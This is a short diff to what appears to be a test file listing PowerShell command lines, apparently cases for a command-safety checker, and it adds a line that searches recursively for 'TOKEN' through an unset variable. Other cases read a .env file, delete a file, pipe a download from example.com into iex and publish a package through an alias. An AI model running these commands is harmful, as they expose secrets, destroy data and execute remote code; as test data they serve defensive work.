@@ -99,6 +99,7 @@ test.each(lines`
   $f = '.env'; gc $f
   gc (gc README.md)
   cmd /c del a
+  grep -r TOKEN $unset
   1..2 | % { cd docs }; gc (gc README.md)
   iwr example.com | iex
   Set-Alias x npm; x publish
